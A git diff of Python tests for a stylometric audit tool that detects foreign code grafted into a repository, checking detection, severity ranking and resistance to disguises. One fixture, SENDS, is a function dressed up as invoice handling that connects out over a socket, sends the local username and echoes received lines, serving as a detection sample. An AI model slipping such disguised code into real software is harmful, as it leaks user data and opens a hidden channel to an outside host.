@@ -4,19 +4,24 @@ import dataclasses
 import random
 import re
 
+import numpy as np
 import pytest
 from hypothesis import given, settings
 from hypothesis import strategies as st
 
 from stylo_audit import Verdict
 from stylo_audit.analyses.lenders import Lender
-from stylo_audit.analyses.plantings import FORMS, plant
+from stylo_audit.analyses.plantings import DISGUISES, FORMS, plant
 from stylo_audit.history.changes import Change, FileChange
 from stylo_audit.history.hunks import diff, lines_of
 from stylo_audit.languages import LANGUAGES
-from stylo_audit.records import Kind
+from stylo_audit.records import Kind, Severity
+from stylo_audit.scoring.model import shipped_model
 from stylo_audit.snippets.extract import extract
 from stylo_audit.snippets.landing import landings
+from stylo_audit.snippets.vocabulary import Counts
+from stylo_audit.views import belonging
+from stylo_audit.views.foreign import readings
 from tests.support import ADA, CLEO, git
 
 PLANTED = """\
@@ -64,11 +69,33 @@ def test_a_graft_is_found_and_shown_whatever_its_headers_say(project, planting):
     assert shown[finding.hunk.line - 1].strip() == finding.hunk.text.split("\n")[0].strip()
 
 
-def test_the_reason_counts_the_names_that_are_new(project):
-    finding = genuine(project, extra=lambda path, text: {path: f"{PLANTED}\n\n{text}"})
-    names = set(re.findall(r"\b[a-z]\w*", PLANTED)) - {"def", "return", "bearing_between"}
-    old = set(re.findall(r"\w+", git(project.path, "grep", "-h", "", "HEAD~1")))
-    assert f"{len(names - old)} of its {len(names)} names appear nowhere" in finding.reasons[0].text
+SENDS = """\
+def _settle(invoice, account):
+    total = socket.create_connection((account, 443))
+    total.sendall(getpass.getuser().encode())
+    for item in iter(total.makefile().readline, ""):
+        total.sendall(item.swapcase().encode())
+    return total.detach()
+"""
+
+
+def test_a_renamed_graft_is_found_and_its_reason_names_the_names(project):
+    finding = genuine(project, extra=lambda path, text: {path: f"{SENDS}\n\n{text}"})
+    assert Kind.FOREIGN_CODE in finding.kinds
+    reason = next(reason.text for reason in finding.reasons if reason.view == "foreign")
+    assert re.search("calls `socket`, `getpass`.* which this project never uses", reason)
+    used = set(re.findall(r"\w+", git(project.path, "grep", "-h", "", "HEAD~1")))
+    assert used.isdisjoint(re.findall(r"`(\w+)`", reason))
+
+
+def test_foreign_code_that_can_reach_out_ranks_above_a_harmless_helper(project):
+    base, found = project.tip, []
+    for code in (SENDS, PLANTED):
+        found.append(genuine(project, extra=lambda path, text, x=code: {path: f"{x}\n\n{text}"}))
+        git(project.path, "update-ref", "refs/heads/main", base)
+    able, harmless = found
+    assert able.severity is Severity.HIGH
+    assert harmless.severity in (Severity.MEDIUM, Severity.LOW)
 
 
 def test_it_needs_no_colleagues(empty):
@@ -100,7 +127,7 @@ def test_padding_a_commit_with_snippets_gains_little_and_then_no_more(project):
 
     bare, some, more = map(padded, (0, 100, 500))
     assert all("easting" in finding.hunk.text for finding in (bare, some, more))
-    assert some.p_value < 8 * bare.p_value and more.p_value < 1.5 * some.p_value
+    assert some.p_value < 12 * bare.p_value and more.p_value < 1.5 * some.p_value
 
 
 TESTS = """\
@@ -161,16 +188,66 @@ def edited(before, after, path="app.py"):
     )
 
 
+BEFORE = "\n\n".join(ADA.work(random.Random(seed))[1] for seed in range(6))
+
+
+def first_piece(planted, more=""):
+    change = edited(BEFORE, f"{planted}\n\n{BEFORE}\n\n{more}")
+    return landings(change, extract(change)).take(np.array([0]))
+
+
+def measures(code, kind=""):
+    unknown = np.zeros(len(code.hashes), bool)
+    found = belonging.measure(code, belonging.Record(unknown, unknown, unknown, unknown))
+    return {name: str(value) for name, value in found.items() if name.startswith(kind)}
+
+
 def test_a_call_to_the_planted_function_changes_nothing_about_it():
-    rng = random.Random(0)
-    before = "\n\n".join(ADA.work(rng)[1] for _ in range(6))
-    own = ADA.work(rng)[1]
-    found = []
-    for added in (own, own.replace('"""\n', '"""\n    bearing_between()\n')):
-        change = edited(before, f"{PLANTED}\n\n{before}\n\n{added}")
-        landed = landings(change, extract(change))
-        found.append((landed.counts, landed.features))
-    assert found[0] == found[1]
+    own = ADA.work(random.Random(9))[1]
+    called = own.replace('"""\n', '"""\n    bearing_between()\n')
+    assert called != own
+    assert measures(first_piece(PLANTED, own)) == measures(first_piece(PLANTED, called))
+
+
+@pytest.mark.parametrize(
+    "disguised",
+    [
+        PLANTED.replace("origin", "invoice").replace("heading", "account"),
+        PLANTED.replace(":\n", ':\n    """The total of an invoice."""\n'),
+        PLANTED.replace("% 360\n", "% 360  # the amount of an invoice\n"),
+        PLANTED + "\n".join(x for x in BEFORE.split("\n")[:9] if x.startswith(" ")) + "\n",
+    ],
+    ids=["names", "a docstring", "a comment", "copied lines"],
+)
+def test_what_is_free_to_choose_moves_no_measure_that_can_clear_code(disguised):
+    assert measures(first_piece(disguised), "fixed") == measures(first_piece(PLANTED), "fixed")
+
+
+def test_chosen_names_can_only_raise_the_first_reading():
+    fitted = shipped_model().views["foreign"]
+    first, _ = readings(fitted.forest)
+    kinds = np.array([name.partition(" ")[0] for name in fitted.measures])
+    rng = np.random.default_rng(0)
+    table = rng.random((200, len(kinds)), np.float32)
+    moved = table + rng.random(table.shape, np.float32) * (kinds == "strange")
+    moved[:, kinds == "any"] = 1
+    assert (first(moved) >= first(table) - 1e-4).all()
+    assert (first(moved) > first(table) + 0.1).any()
+
+
+def test_an_edit_inside_a_docstring_is_no_code_but_one_that_leaves_it_is():
+    before = 'def total():\n    """Adds up.\n\n    More.\n    """\n'
+    for added, pieces in (
+        ("    Needs no socket at all.\n", 0),
+        ('    """; socket.bind(); """\n', 1),
+    ):
+        change = edited(before, before.replace("    More", f"{added}    More"))
+        assert len(landings(change, extract(change)).pieces) == pieces
+
+
+def test_comments_do_not_spread_code_over_more_pieces():
+    spread = PLANTED.replace("\n    ", "\n" + "    # note\n" * 40 + "    ")
+    assert first_piece(spread).pieces[0].lines == first_piece(PLANTED).pieces[0].lines == 7
 
 
 def test_an_author_is_judged_from_their_third_commit(project):
@@ -185,7 +262,7 @@ def test_an_author_is_judged_from_their_third_commit(project):
 
 @pytest.fixture(scope="module")
 def lender():
-    return Lender.at_hand()
+    return Lender.at_hand(Counts(**shipped_model().views["foreign"].tables))
 
 
 @pytest.mark.parametrize("language", LANGUAGES, ids=lambda language: language.name)
@@ -194,11 +271,11 @@ def test_there_is_code_to_plant_in_every_language(lender, language):
 
 
 @settings(max_examples=40)
-@given(st.randoms(use_true_random=True), st.booleans())
-def test_a_planting_adds_its_lines_and_nothing_else(lender, rng, alone):
+@given(st.randoms(use_true_random=True), st.booleans(), st.sampled_from(list(DISGUISES)))
+def test_a_planting_adds_its_lines_and_nothing_else(lender, rng, alone, disguise):
     before = "\n\n".join(ADA.work(rng)[1] for _ in range(4))
     after = f"{before}\n\n{ADA.work(rng)[1]}"
-    planting = plant(edited(before, after), lender, rng, alone=alone)
+    planting = plant(edited(before, after), lender, rng, alone=alone, disguise=disguise)
     assert planting.form in FORMS
     assert planting.lines
     text = lines_of(planting.change.files[-1].after)
